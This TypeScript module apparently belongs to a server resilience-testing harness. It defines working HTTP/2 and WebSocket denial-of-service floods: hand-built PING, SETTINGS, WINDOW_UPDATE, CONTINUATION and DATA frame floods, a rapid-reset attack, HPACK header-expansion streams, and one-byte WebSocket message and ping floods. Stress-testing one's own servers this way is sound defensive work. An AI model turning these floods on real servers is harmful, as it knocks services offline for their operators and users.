/** Attacks made of many small frames, each of which is a piece of work. */
import { Buffer } from "node:buffer";
import { connect, requestHead, type Route } from "../client.ts";
import { type Origin, PATHS } from "../origin.ts";
import { freePort } from "../processes.ts";
import type { Attack } from "./attacks.ts";

/** Of an origin that accepts every WebSocket and reads all that it is sent. */
export const SOCKET_PORT = freePort();

const CONNECTIONS = 100;
const BATCH_BYTES = 64 * 1024;
const [DATA, HEADERS, RST_STREAM, SETTINGS, PING, WINDOW_UPDATE, CONTINUATION] = [0, 1, 3, 4, 6, 8, 9];
const [END_STREAM, END_HEADERS, CANCEL] = [1, 4, 8];
const PREFACE = Buffer.concat([Buffer.from("PRI * HTTP/2.0\r\n\r\nSM\r\n\r\n"), frame(SETTINGS, 0, 0)]);

function frame(type: number, flags: number, stream: number, payload: ArrayLike<number> = []): Buffer {
  const bytes = Buffer.alloc(9 + payload.length);
  bytes.writeUIntBE(payload.length, 0, 3);
  bytes.set([type, flags], 3);
  bytes.writeUInt32BE(stream, 5);
  bytes.set(payload, 9);
  return bytes;
}

/** In HPACK, as literals of under 127 bytes. */
function head({ host, port }: Origin, method: string, path: string): Buffer {
  const fields = { ":method": method, ":scheme": "https", ":authority": `${host}:${port}`, ":path": path };
  const literal = (text: string): string => String.fromCharCode(text.length) + text;
  return Buffer.from(Object.entries(fields).map((field) => `\0${field.map(literal).join("")}`).join(""));
}

/** A field of 3,967 bytes that HPACK remembers, and the byte that then stands for it. */
const [LONG_FIELD, SAME_FIELD] = [Buffer.from(`\x40\x01x\x7f\x80\x1e${"a".repeat(3967)}`, "latin1"), 0xbe];

const repeated = (bytes: Buffer): Buffer => Buffer.alloc(BATCH_BYTES - BATCH_BYTES % bytes.length, bytes);

/** `batches` gives all that a connection sends, which may be without end. Every other connection reads nothing. */
const flood = (protocol: string, batches: (origin: Origin) => Iterable<Uint8Array>): Attack => ({
  connections: CONNECTIONS,
  async open(route: Route, index: number) {
    const options = { hostname: route.origin.host, caCerts: [route.caPem], alpnProtocols: [protocol] };
    const tls = await Deno.startTls(await connect(route), options);
    if (index % 2 === 0) discard(tls);
    const send = async (bytes: Uint8Array): Promise<void> => {
      for (let sent = 0; sent < bytes.length;) sent += await tls.write(bytes.subarray(sent));
    };
    return { send, exchange: () => Promise.reject(), [Symbol.dispose]: () => tls.close() };
  },
  prepare: (origin) => async (tunnel) => {
    for (const batch of batches(origin)) await tunnel.send(batch);
    throw new Error("This connection has sent all that it may.");
  },
});

async function discard(socket: Deno.Conn): Promise<void> {
  const into = new Uint8Array(BATCH_BYTES);
  while (await socket.read(into).catch(() => null));
}

function* endless(opening: Uint8Array[], again: Buffer): Iterable<Uint8Array> {
  yield Buffer.concat(opening);
  for (const batch = repeated(again);;) yield batch;
}

const http2 = (again: Buffer, opening: (origin: Origin) => Buffer[] = () => []): Attack =>
  flood("h2", (origin) => endless([PREFACE, ...opening(origin)], again));

const posts = (path: string, streams: number[]) => (origin: Origin): Buffer[] =>
  streams.map((stream) => frame(HEADERS, END_HEADERS, stream, head(origin, "POST", path)));

const streamIds = (count: number): number[] => Array.from({ length: count }, (_, index) => 2 * index + 1);

function newStreams(frames: (origin: Origin, stream: number) => Buffer[]): Attack {
  let all: Buffer | undefined;
  const made = (origin: Origin): Buffer =>
    Buffer.concat([PREFACE, ...streamIds(20_000).flatMap((id) => frames(origin, id))]);
  return flood("h2", (origin) => [all ??= made(origin)]);
}

const UPGRADE = ["Connection: Upgrade", "Upgrade: websocket", "Sec-WebSocket-Version: 13", "Sec-WebSocket-Key: a2V5"];
const MASK = [1, 2, 3, 4];

const websocket = (again: number[], first: number[] = []): Attack => ({
  ...flood("http/1.1", (origin) => {
    const handshake = requestHead({ ...origin, port: SOCKET_PORT }, "/socket", 0, UPGRADE);
    return endless([handshake, Buffer.from(first)], Buffer.from(again));
  }),
  route: (route) => ({ ...route, origin: { ...route.origin, port: SOCKET_PORT } }),
  serve({ host, mint }) {
    const listener = Deno.listenTls({ hostname: "127.0.0.1", port: SOCKET_PORT, ...mint(host) });
    const accept = async (socket: Deno.Conn): Promise<void> => {
      await socket.read(new Uint8Array(BATCH_BYTES));
      await socket.write(
        Buffer.from(["HTTP/1.1 101 Switching Protocols", ...UPGRADE.slice(0, 2), "", ""].join("\r\n")),
      );
      await discard(socket);
    };
    (async () => {
      for await (const socket of listener) accept(socket).catch(() => {}).finally(() => socket.close());
    })();
    return listener;
  },
});

export const FLOODS: Record<string, Attack> = {
  "HTTP/2 PING": http2(frame(PING, 0, 0, Buffer.alloc(8))),
  "HTTP/2 SETTINGS": http2(frame(SETTINGS, 0, 0, [0, 4, 0, 1, 0, 0]), posts("/json", streamIds(16))),
  "HTTP/2 WINDOW_UPDATE": http2(frame(WINDOW_UPDATE, 0, 0, [0, 0, 0, 1])),
  "HTTP/2 CONTINUATION": http2(frame(CONTINUATION, 0, 1), (origin) => [frame(HEADERS, 0, 1, head(origin, "GET", "/"))]),
  "HTTP/2 DATA, empty": http2(frame(DATA, 0, 1), posts(PATHS.upload, [1])),
  "HTTP/2 DATA of one byte, passed on": http2(frame(DATA, 0, 1, [32]), posts(PATHS.upload, [1])),
  "HTTP/2 DATA of one byte, held": http2(frame(DATA, 0, 1, [32]), posts("/json", [1])),
  "HTTP/2 rapid reset": newStreams((origin, stream) => [
    frame(HEADERS, END_HEADERS | END_STREAM, stream, head(origin, "GET", PATHS.small)),
    frame(RST_STREAM, 0, stream, [0, 0, 0, CANCEL]),
  ]),
  "HTTP/2 heads that expand to 56 KB": newStreams((origin, stream) => {
    const fields = [head(origin, "GET", "/judged"), stream === 1 ? LONG_FIELD : Buffer.alloc(14, SAME_FIELD)];
    return [frame(HEADERS, END_HEADERS | END_STREAM, stream, Buffer.concat(fields))];
  }),
  "WebSocket messages of one byte": websocket([0x81, 0x81, ...MASK, 64]),
  "WebSocket fragments of one byte": websocket([0x00, 0x81, ...MASK, 64], [0x01, 0x80, ...MASK]),
  "WebSocket pings, empty": websocket([0x89, 0x80, ...MASK]),
};
